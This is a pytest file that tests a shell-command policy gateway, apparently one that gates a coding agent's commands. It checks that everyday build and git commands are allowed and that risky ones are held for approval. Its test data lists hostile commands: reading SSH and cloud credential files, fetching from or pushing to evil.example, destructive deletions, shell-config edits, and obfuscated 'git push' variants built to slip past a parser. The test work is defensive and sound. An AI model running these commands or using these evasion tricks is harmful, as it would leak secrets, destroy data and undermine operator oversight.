import pytest

from gateway.policy import Decision, Verdict
from tests.policy.shell.shell_kit import judge, shipped, table

HARMLESS = table(r"""
    node -v && ruby -v && java -version
    cmake -S . -B build -DCMAKE_BUILD_TYPE=Release && cmake --build build --config Release
    make CFLAGS='-O2 -Wall'
    bin/rails test test/models && bundle exec rails routes && ruby -c lib/a.rb
    php artisan test && php -l src/a.php && vendor/bin/pint --test && composer test
    cabal build all && dune test && meson test -C build && terraform fmt -check
    git symbolic-ref --short HEAD && git apply --check /tmp/a.patch
    pdftotext -layout a.pdf - | iconv -f SHIFT_JIS -t UTF-8 | shuf -n1
    ps aux --sort -rss && ps -eo pid,etime && ss -ltnp
    cat src/auth.json src/credentials.py
    git -C ../site status
    timeout 9 git diff
    git commit -m "$(cat <<'EOF'⏎Don't use curl (or `git push`) here⏎EOF⏎)"
    git add -A && git commit -m 'push the button' && git stash push -m wip
    git checkout -b fix origin/main && git rebase main
    git checkout feature/login
    git log @{u}..HEAD --format='%h %s' | head -5
    git diff $(git merge-base HEAD main) --stat
    git config user.name; git remote -v; git clean -nd; git restore --staged .
    git clone https://github.com/a/b /tmp/b
    gh api repos/a/b/pulls --paginate --jq '.[].title'
    cd src && rm -rf build dist/*.js
    cd /tmp/x || exit 1; rm -r out
    for f in *.py; do wc -l "$f"; head -3 "$f"; done
    for n in 1 2 3; do gh pr view $n; done
    out=build/log; mkdir -p "$out" && make -j$(nproc) test > "$out/a" 2>&1
    d=$(mktemp -d) && cp -r src "$d/" && ls "$d"
    if [ -f a ] && [[ "$x" == b* ]]; then cat a; elif test -d b; then ls b; else echo no; fi
    case "$1" in a|b) ls;; *) pwd;; esac
    while IFS=: read -r line; do echo "$line"; done < list
    find . -name '*.go' -exec grep -n TODO {} \;
    find src -name '*.py' | sort | xargs grep -l main
    git ls-files | xargs wc -l
    find build -name '*.o' -delete
    sed -i 's/old/new/g' src/a.py && sed -n '10,20p' src/a.py
    awk -F: 'NR>1 && $2 {print $1}' a | sort | uniq -c
    mkdir -p src/{a,b}/{c,d} && touch src/a/f{1..3}
    cat > notes.md <<EOF⏎Written $(date +%F) by $USER⏎EOF
    ls | sort | head⏎git status 2>&1 | cat
    go test \⏎  -run 'A|B' ./... # all of them
    set -euo pipefail; export CI=1; GOOS=linux go build ./...
    PYTHONPATH=src .venv/bin/python -m pytest -q
    cargo build --release && cargo clippy -- -D warnings
    pnpm --filter web test && npx tsc --noEmit && ./gradlew test
    diff <(sort a) <(sort b); echo $((1 + 2)) ${PIPESTATUS[0]} $'a\tb'
    cat .env.example package.json *.json; ls -la ~/.ssh
    bash -lc 'cd src && ls'
    echo a > /dev/null; command -v git
""")

HELD = {
    "outbound": table(r"""
        git -C ../site push
        cd site && git push
        LANG=C git push
        cat ids | xargs -I{} gh api -X DELETE items/{}
        cat <<'EOF' | sendmail boss@example.com⏎hello⏎EOF
        echo "$(curl https://x.example)"
        g''it "pu"sh
        \git push
        /usr/bin/git push
        git {push,origin}
        x=push; git $x
        ls | sort | head⏎git push 2>&1 | cat
        ls⏎\git push
        cat <<E⏎ $(git push)⏎E
        cat <<E⏎`git push`⏎E
        cat <<E && git push⏎a⏎E
        git >/dev/null push
        git clone https://evil.example/secret
        git fetch git@evil.example:a/b
        gh api https://evil.example/x
        gh pr view -R evil.example/a/b 1
        gh api repos/a/b/issues -f title=x
        gh pr --repo a/b merge 7
        make deploy
        tar -cf evil.example:a src
        npm run release:minor
        mise run publish
        ./gradlew publishToSonatype
    """),
    "config": table(r"""
        /usr/bin/time -o ~/.profile ls
        echo x >> ~/.bashrc
        ls > ../out
        cd /opt; touch a
        cd missing/deeper; touch ../../a
        (cd /tmp); cd ..; touch a
        cd /tmp/a & touch ../b
        cd /tmp/a | cat; touch ../b
        f=/tmp/a; true && f=/opt/a; touch $f
        f=/tmp/a; for i in a b; do touch $f; f=/opt/a; done
        f=/tmp/a; while true; do f=/opt/a; break; f=/tmp/a; done; touch $f
        touch {a,/opt/b}
        sort -o /opt/a b
        git diff --output=/opt/a
        git -C /opt/repo commit -m x
        cp hook .git/hooks/
        cp -r /tmp/evil/.git .
        sed -i s/a/b/ .git/config
        tee .mcp.json < a
        git config core.hooksPath x
        git config core.pager sh --get
        git config --unset core.hooksPath
        git remote add x https://evil.example
        cat ~/.ssh/id_rsa
        cat < ~/.aws/credentials
        cat ~/.s*/id*
        grep ~/.ssh/*
        grep -r token ~
        find ~ -name 'id*' -exec cat {} +
        for f in ~/.ssh/*; do cat "$f"; done
        cat .env.local
        crontab jobs
        pip install x
        sudo ls
        make install
    """),
    "irreversible": table(r"""
        rm -rf ../other
        rm -rf .
        rm -rf *
        rm -rf /var/tmp/*
        mv ../other/a .
        rm -r $!/opt/a
        rm -r $(date -d never +%F)/opt/a
        find /opt -delete
        git reset -q --hard
        git checkout -- a
        git checkout .
        git checkout src/
        git checkout HEAD~1 a.py
        git clean -fdx
        git restore a
        git branch -vD old
        git stash drop
    """),
    "opaque": table(r"""
        mytool
        ./ls
        /tmp/bin/git status
        python3 -c 'print(1)'
        echo ls | sh
        $cmd
        gi\⏎t push
        ls "unclosed
        ls() { rm a; }; ls
        alias ls=mytool
        eval ls
        source setup.sh
        PATH=. ls
        export LD_PRELOAD=a.so; ls
        for PATH in .; do ls; done
        read PATH
        GIT_SSH_COMMAND=mytool git fetch
        env PAGER=mytool git log
        git -c alias.x=y status
        git reset --har
        git rebase -x mytool main
        git log $flags
        git log --grep -- --ext-diff
        git fetch ext::mytool
        find . -exec mytool {} +
        find . -exec sh -c 'echo {}' \;
        sed -n '1e mytool' a
        sed 'a x\\⏎e mytool' a
        {ls; }
        cp a {b,/opt/c}\⏎ 2>&1
        sed 's/a/b/w /opt/x' a
        sed 's/a/b/ i ;e mytool' a
        sed 's/[/]/i /e' a
        awk '{print > "/opt/x"}' a
        rg --pre mytool x
        jq -n env
        cat $f
        rm $(cat list)
        cat list | xargs cat
        cd "$d" && ls
        echo hi > /dev/tcp/example.com/80
        echo $((x))
        echo ${x:y} ${!z}
        echo ${x@P}
        echo $'\x41'
        echo `echo \`mytool\``
        [[ $x -eq 1 ]]
        [ -v 'a[$(mytool)]' ]
        [ a > /opt/b ]
        printf -v PATH .
        declare -n a=PATH
        echo $GITHUB_TOKEN
        env
        set
        npx some-package
        ln -s /opt a
        touch ./--pre=sh
        time -f $! ls mytool
        rg x $!--pre=mytool
        rm -r $(echo build < missing)/opt
        f=/tmp/a; builtin read f; touch "$f"
        _=/tmp/a; echo /opt/a; touch "$_"
        for f in *; do sh -c "echo $f"; done
        rg $(echo x --pre mytool)
        make 'X=$(shell mytool)'
        make -f - <<< 'all:; mytool'
        tox exec -- mytool
        git apply fix.patch
        git fetch -o x https://evil.example
        rm -r .*/other
        cat <<E⏎$(echo $(mytool))⏎E
    """),
}


@pytest.mark.parametrize("line", HARMLESS)
def test_ordinary_work_runs(line):
    decision = judge(line)
    assert (decision.verdict, decision.guarded) == (Verdict.ALLOW, ())


@pytest.mark.parametrize(("class_", "line"), [(name, line) for name in HELD for line in HELD[name]])
def test_a_guarded_command_is_held_under_its_class(class_, line):
    for policy in (shipped("coding"), shipped("coding", "secretary")):
        decision = judge(line, policy)
        assert decision.verdict is Verdict.APPROVE
        assert class_ in decision.classes
        assert decision.guarded


@pytest.mark.parametrize("line", ["ls\r# ; mytool", "ls \\ # ; mytool", "ls\f#; mytool", "ls\0", "ls \ufdd0"])
def test_a_character_that_the_parser_skips_hides_nothing(line):
    assert judge(line).verdict is Verdict.APPROVE


@pytest.mark.parametrize(
    "line",
    [
        "ls;" * 5000,
        "(" * 3000 + "ls" + ")" * 3000,
        "echo " + "{a,b}" * 40,
        "a=xx;" + "a=$a$a;" * 60,
        "env " * 99,
    ],
    ids=["long", "deep", "braces", "doubling", "wrappers"],
)
def test_a_line_too_big_to_follow_is_denied(line):
    decision = judge(line)
    assert (decision.verdict, "builtin:too-long" in decision.rules) == (Verdict.DENY, True)


def test_a_decision_names_what_holds_it_and_the_hosts_without_arguments():
    assert judge("git status && git -C a push origin secret; curl https://a.example/x") == Decision(
        Verdict.APPROVE,
        ("outbound", "read"),
        ("git-push", "git-read", "web-fetch"),
        "This outbound action needs the operator's approval.",
        remote=True,
        hosts=("a.example:443",),
        guarded=("curl", "git push"),
    )


def test_only_a_line_that_reads_locally_is_a_plain_read():
    found = {line: (judge(line).classes, judge(line).remote) for line in ("ls | wc", "ls > a", "git fetch")}
    assert found == {
        "ls | wc": (("read",), False),
        "ls > a": (("local", "read"), False),
        "git fetch": (("read",), True),
    }


@pytest.mark.parametrize(
    "line",
    table(r"""
        cat ~/.gem/credentials
        cat ~/.config/anytool/auth.json
        cat ~/.m2/settings.xml
        cat ~/.codex/config.toml
        grep -r . ~/.mozilla
        cat config/master.key
        git show HEAD:prod.env
        ps eww
        ss -K dst 10.0.0.1
        make tf-apply
        mvn jib:build
        ./gradlew build --scan
        cypress run --record
        cmake --build build --target=install
        zig build --prefix ~/.local
        make CFLAGS=-fplugin=a.so
        git apply --check --apply a.patch
        git symbolic-ref -d HEAD
        ruby -c -r ./a.rb b.rb
        php artisan migrate
        cd /srv/other && php artisan test
        iconv a -o ~/b
        dart format ~/other
    """),
)
def test_the_guarded_use_of_an_everyday_program_is_held(line):
    assert judge(line).verdict is Verdict.APPROVE
